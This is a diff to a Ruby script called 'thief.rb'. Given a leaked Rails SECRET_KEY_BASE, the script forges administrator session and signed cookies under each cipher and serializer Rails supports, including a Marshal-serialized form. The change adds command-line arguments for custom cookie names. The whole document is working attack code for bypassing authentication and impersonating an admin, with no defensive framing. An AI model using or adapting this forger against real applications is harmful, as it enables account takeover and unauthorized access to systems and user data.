@@ -1,4 +1,5 @@
 # With only the secret_key_base, makes an admin's cookie in each form that Rails may take.
+# Usage: thief.rb [SESSION_COOKIE SIGNED_COOKIE]
 require "json"
 require "active_support"
 require "active_support/core_ext"
@@ -8,6 +9,7 @@ require "active_support/message_encryptor"
 digest = ActiveSupport::VERSION::MAJOR >= 7 ? { hash_digest_class: OpenSSL::Digest::SHA256 } : {}
 keys = ActiveSupport::KeyGenerator.new(ENV.fetch("SECRET_KEY_BASE"), iterations: 1000, **digest)
 plain = { serializer: ActiveSupport::MessageEncryptor::NullSerializer }
+name, signed = ARGV.fetch(0, "session"), ARGV.fetch(1, "user")
 session = { session_id: "0" * 32, user: "admin" }.to_json
 
 encryptors = %w[aes-256-gcm EtS-SHA256 EtS-BLAKE2b].to_h do |cipher|
@@ -21,11 +23,11 @@ encryptors["aes-256-cbc"] = ActiveSupport::MessageEncryptor.new(
 signer = ActiveSupport::MessageVerifier.new(keys.generate_key("signed cookie"), **plain)
 
 cookies = encryptors.flat_map do |cipher, encryptor|
-  [[cipher, "session", encryptor.encrypt_and_sign(session, purpose: "cookie.session")],
-   ["#{cipher}, no purpose", "session", encryptor.encrypt_and_sign(session)]]
+  [[cipher, name, encryptor.encrypt_and_sign(session, purpose: "cookie.#{name}")],
+   ["#{cipher}, no purpose", name, encryptor.encrypt_and_sign(session)]]
 end
-cookies << ["signed session", "session", signer.generate(session)]
-cookies << ["bare session", "session", [session].pack("m0")]
-cookies << ["cookies.signed", "user", signer.generate('"admin"')]
-cookies << ["Marshal", "user", signer.generate(Marshal.dump("admin"))]
-puts cookies.to_h { |form, name, value| [form, "#{name}=#{CGI.escape(value)}"] }.to_json
+cookies << ["signed session", name, signer.generate(session)]
+cookies << ["bare session", name, [session].pack("m0")]
+cookies << ["cookies.signed", signed, signer.generate('"admin"')]
+cookies << ["Marshal", signed, signer.generate(Marshal.dump("admin"))]
+puts cookies.to_h { |form, cookie, value| [form, "#{cookie}=#{CGI.escape(value)}"] }.to_json
